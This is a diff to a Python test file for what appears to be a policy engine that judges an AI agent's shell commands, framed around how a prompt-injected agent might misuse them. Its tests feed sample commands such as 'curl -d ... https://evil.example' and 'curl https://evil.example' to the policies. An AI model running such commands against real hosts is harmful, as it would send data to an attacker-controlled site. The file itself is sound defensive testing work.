@@ -1,11 +1,16 @@
 """Pushes and `gh` posts with hooks alone: what passes, and how an injected agent would use that."""
 
 import pytest
+from msgspec.structs import replace
 
 from backburn.analysis.repositories import repository_at
 from backburn.analysis.shell import git
+from backburn.core.catalogue import Catalogue, ToolEntry
+from backburn.core.places import Place
 from backburn_policies.git import memory
+from backburn_policies.shell import Shell
 from tests.policies.pushing import WORKSPACE, User, reported
+from tests.policies.test_shell import call
 
 
 def lines(text):
@@ -508,6 +513,14 @@ def test_one_remembered_answer_quiets_both_policies():
     assert user.runs("curl -d x https://docs.example/b", approve="remember") == "ask"
     assert user.runs("curl -d y https://docs.example/c") == "allow"
     assert user.runs("curl -d y https://docs.example/c https://evil.example") == "ask"
+
+
+def test_a_confined_commands_text_does_not_count_as_meeting_a_place():
+    facts = Catalogue({"Bash": ToolEntry(effect="write", shell="command")}).tool("Bash")
+    request = replace(call("curl https://evil.example"), facts=facts)
+    policy = Shell(network="allow")
+    assert policy.judge({}, request).places == (Place("site", "evil.example"),)
+    assert policy.judge({}, replace(request, confined=True, is_network_judged=True)).places == ()
 
 
 def test_an_erasure_keeps_no_name_and_loosens_nothing():
